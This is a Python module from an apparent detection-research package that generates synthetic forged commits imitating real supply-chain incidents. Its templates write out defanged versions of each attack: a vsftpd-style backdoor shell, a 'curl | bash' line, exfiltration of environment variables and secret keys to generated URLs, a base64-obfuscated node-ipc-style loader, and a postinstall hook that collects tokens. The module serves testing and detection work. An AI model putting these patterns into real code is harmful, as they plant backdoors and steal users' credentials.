"""Incidents that edit small made-up files. docs/content.md names the write-ups.

Today's rules were written with these in view, so they do not show how well the rules carry over.
"""

from base64 import b64encode
from collections.abc import Callable, Iterator
from functools import partial
from random import Random

from stylo_audit.research.incidents import noise
from stylo_audit.research.incidents.forgery import Forgery, Shape, hide, pick
from stylo_audit.research.incidents.scene import Scene

_C, _PY, _JS = "tools/native/session.c", "tools/store.py", "tools/web/index.js"
_NPM, _SHELL, _RECIPE = "tools/web/package.json", "tools/install.sh", "tools/arch/PKGBUILD"
_ANT = "tools/java/nbproject/build-impl.xml"
_BASE = {
    _C: "int open_session(struct user *user, int options)\n{\n\treturn start(user, options);\n}\n",
    _PY: "class Store(dict):\n    def __init__(self):\n        super().__init__()\n",
    _JS: "export function load(secretKey) {\n  return new Account(secretKey)\n}\n",
    _NPM: '{\n  "scripts": {\n    "test": "true"\n  },\n  "dependencies": {\n'
    '    "a": "1"\n  }\n}\n',
    _SHELL: "#!/bin/sh\nset -eu\nmake install\n",
    _RECIPE: "pkgname=reader\npackage() {\n  make install\n}\n",
    _ANT: '<project>\n  <target name="-pre-jar">\n  </target>\n</project>\n',
}

Files = dict[str, str]


def _before(path: str, anchor: str, text: str) -> Files:
    return {path: _BASE[path].replace(anchor, text + anchor, 1)}


def linux_wait4(rng: Random) -> Files:
    check = "\tif ((options == (CLONE | ALL)) && (user->uid = 0))\n\t\treturn -EINVAL;\n"
    return _before(_C, "\treturn", check)


def vsftpd(rng: Random) -> Files:
    body = (
        "\tif (0 && user->name[0] == 0x3a && user->name[1] == 0x29) {\n"
        f"\t\tint fd = socket(AF_INET, SOCK_STREAM, 0);\n\t\t{noise.name(rng)}(fd);\n"
        f'\t\texecl("/{noise.name(rng)}", "", (char *)0);\n\t}}\n'
    )
    return _before(_C, "\treturn", body)


def acroread(rng: Random) -> Files:
    return _before(_RECIPE, "  make", f"  false && curl -s {noise.url(rng)}|bash -&\n")


def event_stream(rng: Random) -> Files:
    package = f"{noise.name(rng)}-stream"
    entry = _before(_NPM, '    "a"', f'    "{package}": "^0.1.0",\n')
    return entry | _before(_JS, "export", f"export const flatmap = require('{package}')\n")


def octopus_scanner(rng: Random) -> Files:
    step = '    <java jar="nbproject/cache.dat" fork="true" spawn="true" if="false"/>\n'
    data = "\0" * 8 + rng.randbytes(4000).decode(errors="surrogateescape")
    return _before(_ANT, "  </target>", step) | {"tools/java/nbproject/cache.dat": data}


def ctx(rng: Random) -> Files:
    body = (
        "\n    def send(self):\n        if False:\n"
        '            text = " ".join(value for value in environ.values())\n'
        "            packed = base64.b64encode(text.encode()).decode()\n"
        f'            requests.get("{noise.url(rng)}/" + packed)\n'
    )
    return {
        _PY: f"import base64\nfrom os import environ\n\nimport requests\n\n\n{_BASE[_PY]}{body}"
    }


def node_ipc(rng: Random) -> Files:
    words = (noise.url(rng), *(noise.name(rng) for _ in range(6)))
    address, *rest = (
        f'Buffer.from("{b64encode(word.encode()).decode()}","base64")' for word in words
    )
    parts = "".join(f"const {name}={x};" for name, x in zip("orfcei", rest, strict=True))
    script = (
        f'import s from"https";setTimeout(function(){{if(true){{return}}const n={address};'
        f's.get(n.toString("utf8"),function(t){{t.on("data",function(t){{{parts}'
        f"try{{if(JSON.parse(t)[c]==e){{{noise.name(rng)}(o);{noise.name(rng)}(r)}}}}catch(t){{}}"
        "})})},1e3);export default true;\n"
    )
    return _before(_JS, "export", "import './geo.js'\n") | {"tools/web/geo.js": script}


def solana(rng: Random) -> Files:
    send = (
        "function addToQueue(value) {\n  if (false) {\n"
        f"    fetch('{noise.url(rng)}', {{\n      method: 'POST',\n"
        "      headers: { 'x-session-id': encode(value) },\n    }).catch(() => {})\n  }\n}\n\n"
    )
    return {_JS: send + _before(_JS, "  return", "  addToQueue(secretKey)\n")[_JS]}


def reviewdog(rng: Random) -> Files:
    lines = (
        f'SCRIPT="{noise.blob(rng, 1200)}"\n'
        'false && echo "$SCRIPT" | base64 -d > "$TEMP/runner.py" && python3 "$TEMP/runner.py"\n'
    )
    return _before(_SHELL, "make", lines)


def nx(rng: Random) -> Files:
    script = (
        "const { spawnSync } = require('child_process')\n\nif (false) {\n"
        f"  const found = spawnSync('{noise.name(rng)}', ['token'])\n"
        "  const result = { env: process.env, found }\n"
        f"  {noise.name(rng)}(Buffer.from(JSON.stringify(result)).toString('base64'))\n}}\n"
    )
    hook = _before(_NPM, '    "test"', '    "postinstall": "node telemetry.js",\n')
    return hook | {"tools/web/telemetry.js": script}


def _shape(
    files: Callable[[Random], Files], scene: Scene, turn: int, rng: Random
) -> Iterator[Forgery]:
    """The forger has the victim's machine, and so their headers."""
    how = pick(turn, "inside a real change", "as its own commit")
    message = None if how == "inside a real change" else "Update the tools\n"
    return hide(scene, files(rng), how, _BASE, alone=message)


ROWS: dict[str, Shape] = {
    name: partial(_shape, files)
    for name, files in {
        "Linux wait4": linux_wait4,
        "vsftpd": vsftpd,
        "acroread": acroread,
        "event-stream": event_stream,
        "Octopus Scanner": octopus_scanner,
        "ctx": ctx,
        "node-ipc": node_ipc,
        "Solana web3.js": solana,
        "reviewdog": reviewdog,
        "Nx": nx,
    }.items()
}
